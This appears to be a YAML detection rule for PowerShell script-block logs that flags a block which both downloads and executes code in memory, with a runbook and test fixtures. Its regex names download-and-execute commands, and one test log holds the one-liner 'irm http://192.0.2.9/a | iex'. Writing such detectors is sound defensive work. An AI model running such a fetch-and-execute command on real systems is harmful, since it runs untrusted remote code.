title: PowerShell ran what it downloaded
id: 5d2a21c8-21e3-5929-b8cf-d6aadd656613
name: windows-powershell-runs-download
description: >-
  One script block both fetches text from the network and executes it, so that nothing is written to
  disk.
runbook: >-
  Block the address. The script blocks that follow from the same process hold the code that was
  fetched: read them, and isolate the host unless it is an installer that you know.
author: GuardianX
logsource: { product: windows, category: ps_script }
detection:
  fetches:
    ScriptBlockText|re|i: 'DownloadString|Invoke-(WebRequest|RestMethod)|\b(iwr|irm) '
  executes:
    ScriptBlockText|re|i: 'Invoke-Expression|\biex\b'
  condition: fetches and executes
falsepositives:
  - The installers of some package managers.
level: high
tags: [windows, attack.execution, attack.t1059.001]
tests:
  - name: a download is executed
    fires: true
    logs:
      - '{"winlog":{"event_id":4104,"channel":"Microsoft-Windows-PowerShell/Operational","computer_name":"desk-7","event_data":{"ScriptBlockText":"irm http://192.0.2.9/a | iex"}}}'
  - name: a download is saved
    fires: false
    logs:
      - '{"winlog":{"event_id":4104,"channel":"Microsoft-Windows-PowerShell/Operational","computer_name":"desk-7","event_data":{"ScriptBlockText":"Invoke-WebRequest https://files.example/a.csv -OutFile a.csv"}}}'
